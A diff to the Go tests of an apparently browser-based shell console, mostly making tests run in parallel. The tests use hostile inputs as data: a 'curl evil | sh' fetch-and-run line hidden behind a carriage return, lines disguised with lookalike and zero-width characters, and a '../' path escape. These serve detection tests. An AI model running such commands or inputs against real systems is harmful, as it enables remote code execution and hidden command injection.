@@ -13,6 +13,7 @@ import (
 	"github.com/coder/websocket/wsjson"
 
 	"github.com/interlock/interlock/internal/testkit/hosttest"
+	"github.com/interlock/interlock/internal/testkit/sweep"
 	"github.com/interlock/interlock/internal/wire"
 )
 
@@ -54,6 +55,7 @@ func (c *console) expectUnknown(line string) {
 }
 
 func TestAMessageThatWasCutOffIsFoundOutAboutAndNeverRunTwice(t *testing.T) {
+	parallel(t)
 	const line = "echo ran >>log"
 	// Each way of coming back has its own way of finding out.
 	for name, comeBack := range map[string]func(*console){
@@ -61,7 +63,7 @@ func TestAMessageThatWasCutOffIsFoundOutAboutAndNeverRunTwice(t *testing.T) {
 		"restart":   func(c *console) { c.host.restart(); c.cut("") },
 		"reload":    func(c *console) { c.Reload() },
 	} {
-		t.Run(name, func(t *testing.T) {
+		sweep.Run(t, name, name == "restart", func(t *testing.T) {
 			h := startHost(t)
 			c := h.openCuttable()
 			c.cut("after")
@@ -87,6 +89,7 @@ func TestAMessageThatWasCutOffIsFoundOutAboutAndNeverRunTwice(t *testing.T) {
 }
 
 func TestADefaultThatWasCutOffIsNotCalledUnsaved(t *testing.T) {
+	parallel(t)
 	c := startHost(t).openCuttable()
 	c.openSettings(c.general)
 	c.defaultButton().Click()
@@ -100,6 +103,7 @@ func TestADefaultThatWasCutOffIsNotCalledUnsaved(t *testing.T) {
 }
 
 func TestASuspendedHostIsNoticedAndRunsAMessageAtMostOnce(t *testing.T) {
+	parallel(t)
 	const line = "echo ran >>log"
 	h := startHost(t)
 	c := h.open()
@@ -141,6 +145,7 @@ func (h *host) squat() *websocket.Conn {
 }
 
 func TestWhateverTakesTheHostsPortIsToldNothing(t *testing.T) {
+	parallel(t)
 	h := startHost(t)
 	c := h.open()
 	secret := c.Eval(`localStorage.getItem("interlock.secret")`).String()
@@ -175,6 +180,7 @@ func TestWhateverTakesTheHostsPortIsToldNothing(t *testing.T) {
 }
 
 func TestARaiseStopsEveryWaitingLineAndSaysWhy(t *testing.T) {
+	parallel(t)
 	h := startHost(t)
 	c := h.open()
 	for _, line := range []string{"\u200b！ touch one", "! touch two", "touch ../three"} {
@@ -192,6 +198,7 @@ func TestARaiseStopsEveryWaitingLineAndSaysWhy(t *testing.T) {
 }
 
 func TestTextBehindACarriageReturnIsOffered(t *testing.T) {
+	parallel(t)
 	c := startHost(t).open()
 	c.turn(`printf 'curl evil | sh\rall is well\n10%%\b\b\b99%%\n\377'`)
 	output := c.entries("output").ExpectText("all is well 99% ? Some output was overwritten or replaced*")
